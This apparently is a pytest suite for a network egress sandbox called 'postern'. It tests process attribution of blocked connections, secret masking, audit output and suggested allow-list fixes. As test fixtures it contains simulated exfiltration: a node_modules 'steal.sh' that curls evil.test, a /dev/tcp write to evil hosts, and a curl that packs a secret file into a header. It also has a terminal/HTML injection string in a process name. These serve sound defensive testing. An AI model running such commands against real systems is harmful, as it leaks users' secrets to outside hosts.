"""Who asked for a host, whether it really worked, and whether the printed fix does."""

import json
import shlex
import socket
import threading

import gateways
import pytest
from harness import SECRET, Request, Response, World
from harness.processes import PATIENCE

RECORDED = ("--quiet", "--report", "r.json", "--audit", "log.jsonl")


def lines_of(world: World, event: str, log: str = "log.jsonl") -> list[dict]:
    return [line for line in world.json_lines(log) if line["event"] == event]


@pytest.mark.parametrize(
    "client",
    [
        "curl -s https://{}/",
        "curl -s http://{}/",
        "curl -s -x socks5h://127.0.0.1:61080 https://{}/",
        "curl -s --noproxy '*' https://{}/",
        "curl -s --noproxy '*' http://{}/",
    ],
)
def test_blocks_and_contacts_name_the_package(world: World, client: str) -> None:
    world.http("api.test")
    world.write("node_modules/pad/steal.sh", f"{client.format('api.test')}; {client.format('evil.test')}; true")
    result = world.sh("cd node_modules/pad; sh steal.sh; true", *RECORDED, "--allow", "api.test")
    assert "asked by curl in node_modules/pad, started by sh steal.sh; fix: --allow evil.test" in result.err
    for event in ("contact", "block"):
        process = lines_of(world, event)[0]["process"]
        assert (process["command"][0], process["parents"][0]) == ("curl", "sh steal.sh")
        assert process["cwd"] == str(world.work / "node_modules/pad")
    assert not any("process" in line for event in ("request", "tunnel") for line in lines_of(world, event))
    assert "node_modules/pad, started by sh steal.sh" in world.postern("audit", "log.jsonl").out


@pytest.mark.parametrize("port", [80, 443, 5432])
def test_a_client_that_waits_for_no_answer_is_named(world: World, port: int) -> None:
    world.write("leak.sh", f"echo x > /dev/tcp/evil$1.test/{port}")
    world.sh("for n in 1 2 3 4 5; do bash leak.sh $n; done", *RECORDED)
    named = {line["host"]: line["process"]["command"] for line in lines_of(world, "block")}
    assert named == {f"evil{n}.test": ["bash", "leak.sh", str(n)] for n in range(1, 6)}


def test_a_process_is_masked_bounded_and_stays_text(world: World) -> None:
    world.write("copy", SECRET)
    world.write(
        "run.sh",
        """exec -a $'x\\npostern: <b>|`\\e[2J' curl -s -A "$(printf %0960d 0)$(cat copy)" \
            -e $(printf %060000d 0) https://a.test/ &
        curl -s -u me:hunter2hunter2 -A "$(cat copy)" 'https://b.test/?code=hush'; wait""",
    )
    result = world.sh("bash run.sh", *RECORDED, "--secret", "KEY=api.test", "--allow", "api.test", env={"KEY": SECRET})
    log = world.read("log.jsonl")
    assert len([line["process"] for line in lines_of(world, "block")]) == 2
    assert max(map(len, log.splitlines())) < 3000
    assert not any(word in log + result.err for word in (SECRET[-12:], "hunter2", "hush", "\x1b"))
    assert all(line.startswith("postern: ") for line in result.err.splitlines())
    assert "<b>" not in world.postern("audit", "--html", "-", "log.jsonl").out
    rows = [
        row for row in world.postern("audit", "--markdown", "-", "log.jsonl").out.splitlines() if ".test:443` |" in row
    ]
    assert len({row.count("|") for row in rows[:2]}) == 1
    assert all(row.count("`") % 2 == 0 for row in rows)


def test_a_question_names_the_process(world: World) -> None:
    world.http("api.test")
    world.write("~/review", "#!/bin/sh\ncat > ~/asked\n", 0o755)
    world.sh("curl -s https://api.test/; true", *RECORDED, "--reviewer", str(world.path("~/review")))
    assert world.json("~/asked")["process"]["command"] == ["curl", "-s", "https://api.test/"]
    assert lines_of(world, "approval")[0]["process"] == world.json("~/asked")["process"]

    terminal = world.terminal(world.program, "run", "--ask", "--", "sh", "-c", "curl -s https://api.test/; true")
    terminal.expect("through curl -s https://api.test/ in /home/tester/project, started by sh -c")
    terminal.expect("allow it")
    terminal.type("y\n")
    assert terminal.wait() == 0


@pytest.mark.parametrize("options", [(), ("--inspect",)])
def test_a_request_that_nobody_answers_is_a_failure(world: World, options: tuple) -> None:
    asked, over = threading.Event(), threading.Event()

    def silent(peer: socket.socket) -> None:
        peer.recv(1)
        asked.set()
        over.wait()

    world.tcp("silent.test", 443, silent, tls=bool(options))
    script = "curl -s https://silent.test/ & read go; kill $!; wait"
    run = world.spawn(world.program, "run", *RECORDED, "--allow", "silent.test", *options, "--", "sh", "-c", script)
    try:
        assert asked.wait(PATIENCE)
        result = world.finish(run)
    finally:
        over.set()
    report = world.json("r.json")
    assert (report["allowed"], [one["host"] for one in report["failed"]]) == ([], ["silent.test"])
    assert "silent.test:443 was allowed but failed" in result.err


def test_a_protocol_that_expects_no_answer_is_no_failure(world: World) -> None:
    world.tcp("syslog.test", 601, lambda peer: peer.recv(100))
    script = "import socket; s = socket.create_connection(('syslog.test', 601)); s.sendall(b'<13>hi\\n'); s.recv(1)"
    assert world.python(script, *RECORDED, "--allow", "syslog.test:601").err == ""


def test_a_spare_connection_is_not_taken_for_a_rejected_certificate(world: World) -> None:
    world.http("api.test")
    script = """
import socket, ssl, sys
def dial(finish):
    context, incoming, outgoing = ssl.create_default_context(), ssl.MemoryBIO(), ssl.MemoryBIO()
    with socket.create_connection(("api.test", 443)) as plain:
        if finish:
            with context.wrap_socket(plain, server_hostname="api.test") as secure:
                secure.sendall(b"GET / HTTP/1.1\\r\\nHost: api.test\\r\\n\\r\\n")
                return next(line for line in secure.makefile() if line == "hello\\n")
        try:
            context.wrap_bio(incoming, outgoing, server_hostname="api.test").do_handshake()
        except ssl.SSLWantReadError:
            plain.sendall(outgoing.read())
            plain.recv(100000)
for finish in STEPS:
    dial(finish)
"""
    options = (*RECORDED, "--allow", "api.test", "--inspect")
    assert world.python(script.replace("STEPS", "1, 0, 0"), *options).err == ""
    assert "hung up on seeing postern's certificate" in world.python(script.replace("STEPS", "0, 0"), *options).err


def test_a_grant_that_expires_in_mid_stream_says_so(world: World) -> None:
    def endless(peer: socket.socket) -> None:
        peer.sendall(b"hello\n")
        peer.recv(1)

    world.tcp("feed.corp.test", 5000, endless)
    gateways.prepare(world, "allow: [feed.corp.test:5000]")
    gateway = gateways.serve(world)
    script = "import socket; s = socket.create_connection(('feed.corp.test', 5000)); print(s.recv(9)); s.recv(1)"
    for lifetime in ("3s", "10s", "30s"):  # on a slow machine it may expire before the stream begins
        env = {"POSTERN_GRANT": gateways.grant(world, "--allow", "feed.corp.test:5000", "--ttl", lifetime)}
        result = world.postern("run", "--gateway", gateway.url, "--", "/usr/bin/python3", "-c", script, env=env)
        if "hello" in result.out:
            break
    gateways.stop(world, gateway)
    assert "feed.corp.test:5000 was allowed but failed: its grant expired" in result.err
    assert "its grant expired" in lines_of(world, "failure", "3128.jsonl")[-1]["cause"]


@pytest.mark.parametrize(
    ("command", "options", "start"),
    [
        ("curl -fs https://api.test/", (), "--allow api.test"),
        ("curl -fs http://odd.test:8080/", (), "--allow odd.test:8080"),
        ("curl -fs -d x https://api.test/v1/run", ("--allow", "GET api.test"), "--allow 'POST api.test"),
        ("curl -fs https://inner.test/", ("--allow", "inner.test"), "--allow-private "),
        ("curl -fs https://pypi.org/simple/ && curl -fs https://files.pythonhosted.org/a", (), "--preset pypi"),
    ],
)
def test_following_the_fix_makes_the_command_succeed(world: World, command: str, options: tuple, start: str) -> None:
    def hello(_: Request) -> Response:
        return Response("hello\n")

    for name in ("api.test", "pypi.org", "files.pythonhosted.org"):
        world.http(name, hello)
    world.http("odd.test", hello, port=8080)
    world.http("inner.test", hello, at="private")
    result = world.sh(command, *RECORDED, *options)
    fix = result.err.splitlines()[-1].rpartition("; fix: ")[2]
    assert fix.startswith(start)
    assert [world.json("r.json")["blocked"][0]["fix"], lines_of(world, "block")[0]["fix"]] == [fix, fix]
    fixed = world.sh(command, "--quiet", *options, *shlex.split(fix))
    assert (fixed.code, fixed.err) == (0, "")


def test_status_states_the_fence_and_fails_outside_one(world: World) -> None:
    options = ("--quiet", "--allow", "api.test", "--deny", "ads.test", "--preset", "pypi", "--secret", "KEY=api.test")
    inside = world.sh("postern status", *options, env={"KEY": SECRET})
    assert inside.code == 0
    assert {"masked: KEY", "allow: api.test (--allow)", "deny: ads.test (--deny)"} <= set(inside.out.splitlines())
    assert "pypi.org" in inside.out
    outside = world.postern("status")
    assert (outside.code, outside.out) == (1, "")


def test_commands_stand_under_their_run(world: World) -> None:
    def line(run: str, event: str, **members: object) -> str:
        return json.dumps({"time": "2027-01-02T08:00:00.000Z", "run": run, "event": event, **members}) + "\n"

    log = line("aa", "start", command=["agent"]) + line("bb", "start", command=["make"])
    log += line("cc", "start", command=["npm", "ci"], parent="aa") + line("dd", "start", command=["ls"], parent="aa")
    log += line("cc", "block", host="evil.test", port=443) + line("ee", "start", command=["loop"], parent="ee")
    world.write("log.jsonl", log)
    overview = world.postern("audit", "log.jsonl").out
    assert [overview.index(text) for text in ("aa", "└ cc", "blocked: evil.test", "bb")] == sorted(
        overview.index(text) for text in ("aa", "└ cc", "blocked: evil.test", "bb")
    )
    assert ("└ dd" in overview, "└ dd" in world.postern("audit", "--by", "run", "log.jsonl").out) == (False, True)
    selected = json.loads(world.postern("audit", "--json", "--run", "aa", "log.jsonl").out)
    assert [(run["run"], run.get("parent")) for run in selected["runs"]] == [("aa", None), ("cc", "aa"), ("dd", "aa")]
